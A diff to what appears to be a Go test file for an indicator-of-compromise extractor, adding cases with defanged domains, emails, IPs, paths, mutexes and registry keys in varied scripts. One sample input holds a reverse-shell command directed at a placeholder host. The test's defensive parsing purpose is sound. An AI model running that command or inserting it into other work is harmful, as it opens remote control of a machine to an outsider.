@@ -40,6 +40,14 @@ var cases = map[string][][]string{
 		{`host ^gale\.harrowfen\.com$ and C:\Users\me\.ssh\id`, "domain gale.harrowfen.com", `filepath C:\Users\me\.ssh\id`},
 		{"2001:db8[:]5::1 and 192.0.2.[7]", "ipv6 2001:db8:5::1", "ipv4 192.0.2.7"},
 	},
+	"disguised disguises": {
+		{"a-host［.］com、b-host[\u200b.]com、c-host&#91;.&#93;com、d&#64;d-host&#46;com、e<at>e-host[.]com", "domain a-host.com", "domain b-host.com", "domain c-host.com", "email d@d-host.com", "email e@e-host.com"},
+		{"域名为gale。harrowfen。com。192.0.2.8也是，还有 风港[.]中国 和 바람[.]kr", "domain gale.harrowfen.com", "ipv4 192.0.2.8", "domain xn--j6w322g.xn--fiqs8s", "domain xn--4i2by9f.kr"},
+		{`"hosts:\nharrowfen.com\t192.0.2.1\r\n" C:\new\tools.v2\run.exe`, "domain harrowfen.com", "ipv4 192.0.2.1", `filepath C:\new\tools.v2\run.exe`},
+		{"sh -i >/dev/tcp/harrowfen.com/443 and 198.51.\n100.7 from pat.o'neil@harrowfen.ie", "domain harrowfen.com", "ipv4 198.51.100.7", "email pat.o'neil@harrowfen.ie"},
+		{"A period (.) in the name, and the Terraform file main.tf, Setup.app and Win32/Agent.HK", "filename main.tf", "filename Setup.app"},
+		{"Mutexes made:\n- first_lock1\n- SecondLock\nThen [HKEY_USERS\\A b\\C d]", "mutex first_lock1", "mutex SecondLock", `registry-key HKEY_USERS\A b\C d`},
+	},
 	"prose": {
 		{"Meet me at noon (at the gate). The dot com era ended.It was fun.[1] See e.g. fig.3 or U.S. law."},
 		{"It ran.To hide, it slept. Sizes were 1,024,3,5 and 1.5.2 and 3.14."},
